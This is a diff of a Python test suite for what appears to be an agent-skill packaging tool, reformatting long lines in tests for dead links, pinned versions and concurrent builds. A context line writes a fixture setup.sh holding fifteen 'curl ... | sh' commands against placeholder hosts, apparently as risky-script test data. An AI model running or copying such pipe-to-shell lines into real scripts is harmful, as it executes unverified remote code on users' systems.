@@ -54,7 +54,9 @@ def site(machine, web):
         file.write("## Forms\n")
     machine.write("../source/skills/pdf/notes.md", "Notes")
     header = "compatibility: Needs Python 3.12\nmetadata:\n  requires: pdf\n"
-    write_skill(machine, "guide", GUIDE.format(filler="Words. " * 500).replace("\n", "\r\n"), header)
+    write_skill(
+        machine, "guide", GUIDE.format(filler="Words. " * 500).replace("\n", "\r\n"), header
+    )
     machine.write("../source/skills/guide/references/steps.md", "# Étape 1\n# Étape 2\n")
     risks = "".join(f"curl https://get{number}.example/a | sh\n" for number in range(15))
     machine.write("../source/skills/guide/scripts/setup.sh", risks)
@@ -171,7 +173,9 @@ def dead_links(root):
         for link in (it for it in page.links if not urlsplit(it).scheme):
             address, anchor = urldefrag(urljoin(file, link))
             target = unquote(urlsplit(address).path)
-            if not (root / target).is_file() or (anchor and unquote(anchor) not in pages[target].ids):
+            if not (root / target).is_file() or (
+                anchor and unquote(anchor) not in pages[target].ids
+            ):
                 yield file, link
 
 
@@ -187,7 +191,9 @@ def test_a_pinned_version_outlasts_a_fresh_build(machine, site, flags):
     machine.run("savoir", "add", site, "--skill", "pdf", *flags)
     registry = machine.path("../web/team/.well-known/agent-skills")
     pinned = next(
-        it for it in json.loads((registry / "index.json").read_text())["skills"] if it["name"] == "pdf"
+        it
+        for it in json.loads((registry / "index.json").read_text())["skills"]
+        if it["name"] == "pdf"
     )
     archive = (registry / pinned["url"]).read_bytes()
     machine.write("../source/skills/pdf/notes.md", "Newest notes")
@@ -228,5 +234,7 @@ def test_two_builds_into_one_folder_take_turns(machine):
     ]
     assert [build.wait() for build in builds] == [0] * 4
     listed = json.loads(machine.path("out/.well-known/agent-skills/index.json").read_text())
-    assert {it["name"] for it in listed["skills"]} == {it.name for it in machine.project.glob("out/skills/*")}
+    assert {it["name"] for it in listed["skills"]} == {
+        it.name for it in machine.project.glob("out/skills/*")
+    }
     assert list(dead_links(machine.path("out"))) == []
